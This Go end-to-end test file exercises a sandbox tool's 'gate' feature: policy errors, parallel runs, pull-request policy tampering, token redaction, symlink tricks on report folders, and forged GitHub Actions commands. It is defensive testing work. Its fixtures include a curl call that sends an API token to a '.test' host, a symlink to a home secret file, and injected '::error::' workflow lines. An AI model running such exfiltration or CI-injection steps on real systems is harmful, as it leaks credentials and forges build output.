//go:build linux

package e2e

import (
	"io"
	"os"
	"regexp"
	"strings"
	"syscall"
	"testing"
	"time"

	"github.com/creack/pty"
)

// gate runs gates from an operator's policy, and checks the status and each outcome.
func gate(w *world, policy string, status int, outcomes string, flags ...string) (stdout, stderr string) {
	w.Helper()
	w.Write("../policy.toml", policy)
	o, got, _ := w.Gate(append(flags, "--policy", "../policy.toml")...)
	w.Equal("the status and the outcomes, after\n"+o.Stdout[:min(len(o.Stdout), 2000)]+o.Stderr, []any{o.Status, got}, []any{status, outcomes})
	return o.Stdout, o.Stderr
}

func TestGates(t *testing.T) {
	onNative(t, map[string]func(*world){
		"outcomes": func(w *world) {
			const policy = `gates.last = {run = "true", needs = ["after"]}
				gates.fails.run = ["sh", "-c", "exit 125"]
				gates.after = {run = "true", needs = ["fails", "passes"]}
				gates.passes.run = "true"
				gates.slow = {run = "trap 'exit 0' TERM; sleep 60 & wait", timeout = "200ms"}
				gates.broken = {run = "true", read = ["absent"]}
				gates.script.run = "false\ntrue"`
			gate(w, policy, 1, "last:skipped fails:exited after:skipped passes:exited slow:timeout broken:refused script:exited")
			w.Equal("junit", w.Host(`python3 -c "import xml.etree.ElementTree as E; print(E.parse('../report/junit.xml').find('testsuite').attrib)"`),
				"{'name': 'sbx', 'tests': '7', 'failures': '3', 'errors': '1', 'skipped': '2'}")
			gate(w, policy, 0, "passes:exited", "passes")
			gate(w, policy, 1, "slow:timeout", "slow")
			gate(w, policy, 125, "passes:exited broken:refused", "broken", "passes")
		},
		"bad sets": func(w *world) {
			for policy, want := range map[string]string{
				"":                                   "no gate",
				"[gates.a]":                          ":1: the gate \"a\" has nothing to run",
				"[gates.a]\nrun = 'x'\nneed = []":    ":3: the key \"need\" is unknown; the nearest is needs",
				"[gates.'a b']\nrun = 'x'":           "not a name",
				"[[gates]]\nrun = 'x'":               "single brackets",
				"gates.a = {run = 'x', need = 'b'}":  "the nearest is needs",
				"gates.a = {run = 'x', needs = 'b'}": `needs "b", which does not exist`,
				"gates.a = {run = 'x', needs = 'b'}\ngates.b = {run = 'x', needs = 'a'}": "a > b > a",
				"gates.a = {run = 'x', outputs = ['../x']}":                              "inside the workspace",
			} {
				w.Write("../report/report.json", "stale")
				_, said := gate(w, policy, 125, "")
				w.Contains(said, want)
			}
			_, said := gate(w, "gates.a.run = 'true'", 125, "", "b")
			w.Contains(said, `no gate "b"`)
		},
		"in parallel, and failing fast": func(w *world) {
			w.Mkdir("../meet")
			meet := func(me, other string) string {
				return "gates." + me + ".run = 'touch ../meet/" + me + "; until test -e ../meet/" + other + "; do sleep 0.01; done'\n"
			}
			both := "write = ['../meet']\ntimeout = '1s'\n" + meet("a", "b") + meet("b", "a")
			gate(w, both, 1, "a:timeout b:exited", "--jobs", "1")
			w.Host("rm ../meet/*")
			gate(w, both, 0, "a:exited b:exited", "--jobs", "2", "--timeout", "30s")
			gate(w, "gates.a.run = 'sleep 60'\ngates.b.run = 'sleep 0.3; false'\ngates.c.run = 'true'", 1, "a:skipped b:exited c:skipped", "--fail-fast", "-j", "2")
		},
		"a pull request has no say": func(w *world) {
			w.Repository()
			w.Write("sbx.toml", "[gates.test]\nrun = 'test $SBX_BASE_SHA = $(git rev-parse main); ls tests; sh tests/check; test ! -L ci'\nfrom_base = ['tests', 'ci/*.sh']")
			w.Host(`mkdir tests ci; echo 'grep -x a a' >tests/check; touch ci/lib.sh; git add -A; git commit -qm gates; git checkout -qb pr
				printf 'allow = ["evil.test"]\n[gates.easy]\nrun = "true"' >sbx.toml; echo true >tests/check; touch tests/conftest.py; rm -r ci; ln -s sub ci`)
			w.Setenv("CI", "true")
			o, _, _ := w.Gate()
			w.Refused(o, "--policy-ref")
			o, outcomes, _ := w.Gate("--policy-ref", "main")
			w.Equal("honest code", []any{o.Status, outcomes, o.Stdout}, []any{0, "test:exited", "test | check\ntest | a\n"})
			w.Write("a", "broken")
			o, _, _ = w.Gate("--policy-ref", "main")
			w.Equal("broken code, and the checkout", []any{o.Status, w.Read("tests/check")}, []any{1, "true\n"})
			o, _, _ = w.Gate("--policy-ref", "main", "--protect", "tests")
			w.Equal("what cannot be restored", []any{o.Status, strings.Contains(o.Stderr, "must be restored")}, []any{125, true})
		},
		"a command needs no trust, and a gate's policy does": func(w *world) {
			status := func(text string) int {
				w.Write("sbx.toml", "[gates.a]\n"+text)
				o, _, _ := w.Gate()
				return o.Status
			}
			w.Equal("statuses", []int{status("run = 'true'\npids = 1000"), status("run = 'true'\nworkspace_mode = 'rw'"), status("run = 'true'\noracle = '~:/x'"), status("run = 'true'\nallow = 'a.test'")},
				[]int{0, 125, 125, 125})
			w.Host("sbx trust")
			w.Equal("after trust", []int{status("run = 'false'\nallow = 'a.test'"), status("run = 'true'\n[gates.b]\nrun = 'true'\nallow = 'a.test'")}, []int{1, 125})
		},
		"caches go only to those that need a gate": func(w *world) {
			w.Write("go.mod", "")
			w.Write("~/go/pkg/mod/host", "")
			const list = "echo $(ls $GOMODCACHE)"
			out, _ := gate(w, `gates.a.run = 'touch $GOMODCACHE/a'
				gates.b = {run = '`+list+`; touch $GOMODCACHE/b', needs = ['a']}
				gates.c = {run = '`+list+`', needs = ['a']}
				gates.d = {run = '`+list+`'}
				gates.e = {run = '`+list+`', caches = ['go']}`, 0, "a:exited b:exited c:exited d:exited e:exited", "-j", "1")
			w.Equal("what each found", out, "b | a\nc | a\nd | \ne | host\n")
		},
		"evidence": func(w *world) {
			w.Setenv("API_TOKEN", token)
			w.Write("~/secret", "hush")
			stdout, stderr := gate(w, `env = ["API_TOKEN"]
				[gates.a]
				run = '''printf %.9s $API_TOKEN; sleep 0.1; echo ${API_TOKEN#?????????}; head -c 3000 /dev/urandom; printf '\0]]><x'; curl -s http://$API_TOKEN.test || :
					mkdir -p out/deep; echo $API_TOKEN | tee out/deep/file /tmp/log >out/$API_TOKEN; ln -s `+w.Home+`/secret out/link; mkfifo out/pipe'''
				artifacts = ["out", "/tmp/lo*"]
				[gates.loud]
				run = "echo head; seq 4000000; echo tail"
				[gates.large]
				run = "echo small >a; truncate -s 300M z"
				artifacts = ["*"]`, 125, "a:exited loud:exited large:refused")
			stars := strings.Repeat("*", len(token))
			w.Equal("the bundle", w.Host(`cd ../report; find . -printf '%m %p\n' | grep -v -e loud -e large/ | LC_ALL=C sort -k2 | xargs`),
				"700 . 700 ./evidence 600 ./evidence/.sbx-evidence 700 ./evidence/a 700 ./evidence/a/artifacts 700 ./evidence/a/artifacts/out 600 ./evidence/a/artifacts/out/"+stars+
					" 700 ./evidence/a/artifacts/out/deep 600 ./evidence/a/artifacts/out/deep/file 700 ./evidence/a/artifacts/tmp 600 ./evidence/a/artifacts/tmp/log"+
					" 600 ./evidence/a/egress.jsonl 600 ./evidence/a/output.log 600 ./evidence/a/plan.json 700 ./evidence/large 600 ./junit.xml 600 ./report.json")
			w.Lacks(stdout+stderr, token)
			w.Equal("files with the token, and what is kept of too much", w.Host(`cd ../report; python3 -c "import xml.dom.minidom as x; x.parse('junit.xml')"
				grep -rl `+token+` . || :; ls evidence/large | xargs`), "egress.jsonl output.log plan.json")
			w.Contains(w.Read("../report/evidence/a/output.log")+w.Read("../report/evidence/a/egress.jsonl")+w.Read("../report/evidence/a/plan.json"), stars+"\n", stars+".test", `"image_id": "host"`)
			loud := w.Read("../report/evidence/loud/output.log")
			w.Equal("head and tail", []any{loud[:7], loud[len(loud)-13:], len(loud) >> 20, strings.Count(loud, "left out")}, []any{"head\n1\n", "4000000\ntail\n", 16, 1})
		},
		"a report's folder that the workspace has prepared": func(w *world) {
			w.Write("~/victim/report.json", "intact")
			w.Write("../policy.toml", "gates.a.run = 'true'")
			w.Symlink(w.Path("~/victim"), "linked")
			w.Contains(fails(w, "sbx gate --policy ../policy.toml --report-dir linked"), "symlink")
			w.Symlink(w.Path("~/victim/report.json"), "real/report.json")
			w.Symlink(w.Path("~/victim"), "real/evidence")
			w.Write("mine/evidence/notes", "")
			w.Contains(fails(w, "sbx gate --policy ../policy.toml --report-dir mine"), "not one of sbx's")
			w.Equal("the victim", w.Host("sbx gate --policy ../policy.toml --report-dir real 2>/dev/null; cat ~/victim/*"), "intact")
		},
		"GitHub Actions": func(w *world) {
			w.Env = append(w.Env, "GITHUB_ACTIONS=true", "GITHUB_STEP_SUMMARY="+w.Path("../summary"))
			out, said := gate(w, `gates.a.run = '''mkdir '##[error]x'; git init -q '##[error]x'; printf '::error::forged\n::endgroup::\n##[error]old\033[2J'; exit 1'''`, 1, "a:exited", "--workspace-mode", "rw")
			parts := regexp.MustCompile(`(?s)^::group::a failed[^\n]*\n::stop-commands::(\w{20,})\n(.*)\n::(\w+)::\n::endgroup::\n::error title=Gate a::a failed with status 1 \(\S+\)\n$`).FindStringSubmatch(out)
			if parts == nil || parts[1] != parts[3] {
				w.Fatalf("got:\n%s", out)
			}
			w.Contains(parts[2], "::error::forged", "a new repository")
			w.Lacks(said, "##[", "::")
			w.Lacks(out, "\x1b[2J")
			w.Contains(w.Read("../summary"), "0 of 1 gate passed", "| `a` | failed with status 1 |")
		},
		"a terminal, and an interrupt": func(w *world) {
			w.Write("sbx.toml", "gates.quiet.run = 'echo unseen'\ngates.slow = {run = 'echo seen; touch /tmp/x; sleep 60', needs = 'quiet'}")
			cmd := w.Command("gate")
			terminal, err := pty.StartWithAttrs(cmd, &pty.Winsize{Rows: 20, Cols: 80}, cmd.SysProcAttr)
			w.Must(err)
			defer terminal.Close()
			w.Eventually(time.Minute, "the second gate", func() bool {
				return w.HostCommand(`sbx exec $(sbx ls | awk 'NR == 2 {print $2}') test -e /tmp/x`).Run() == nil
			})
			w.Must(cmd.Process.Signal(syscall.SIGINT))
			shown, _ := io.ReadAll(terminal)
			_ = cmd.Wait()
			w.Contains(string(shown), "running: slow", "quiet passed", "slow | seen", "slow was skipped")
			w.Lacks(string(shown), "unseen")
			w.Equal("the status", cmd.ProcessState.ExitCode(), 125)
		},
		"the example in the manual": func(w *world) {
			manual, err := os.ReadFile("../docs/gates.md")
			w.Must(err)
			w.Write("../example.py", regexp.MustCompile("(?s)```python\n(.*?)```").FindStringSubmatch(string(manual))[1])
			w.Write("solve.sh", "echo 42 >answer")
			w.Write("../oracle/check.sh", "grep -qx 42 answer")
			w.Equal("output", w.Host(`PATH=$PATH:${0%/*} python3 ../example.py; ls; sbx diff --list`), "passed\nsolve.sh")
		},
	})
}
